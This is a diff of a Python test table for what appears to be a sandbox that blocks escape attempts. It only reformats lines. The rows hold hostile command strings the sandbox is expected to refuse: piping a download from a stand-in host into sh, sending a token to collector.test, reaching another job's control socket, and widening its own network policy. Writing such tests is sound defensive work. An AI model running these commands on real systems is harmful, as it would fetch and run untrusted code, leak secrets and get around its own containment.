@@ -28,11 +28,13 @@ def refused(row_id: str, attempt: str, exec_flags: str = "") -> Row:
 ROWS = [
     *(replace(row, id=f"exec-{row.id}", claim="commands", walls=("files",), by_exec=True,
               postern_only=True)
-      for row in [*network.ROWS, *local.ROWS, *own_state.ROWS, *box.ROWS] if row.id in THROUGH_EXEC),
+      for row in [*network.ROWS, *local.ROWS, *own_state.ROWS, *box.ROWS]
+      if row.id in THROUGH_EXEC),
     refused("exec-a-piped-download", "curl -s http://example.test/ | sh; echo ok"),
-    refused("exec-with-a-preload", "{probe} tcp collector.test 7 {token}", "--env LD_PRELOAD=libc.so.6"),
-    Row("reach-a-control-socket", "commands", "{probe} unix 1 {state}/runs/other/api.sock x", "ENOENT",
-        arrange=(another_job,), flags="--allow-unix-sockets", postern_only=True),
+    refused("exec-with-a-preload", "{probe} tcp collector.test 7 {token}",
+            "--env LD_PRELOAD=libc.so.6"),
+    Row("reach-a-control-socket", "commands", "{probe} unix 1 {state}/runs/other/api.sock x",
+        "ENOENT", arrange=(another_job,), flags="--allow-unix-sockets", postern_only=True),
     Row("widen-its-own-policy", "commands",
         "{postern} allow {name} collector.test:7 >/dev/null 2>&1; "
         "{probe} connect collector.test 7 {token}", "HTTP/1.1 403", link, event="policy.deny",
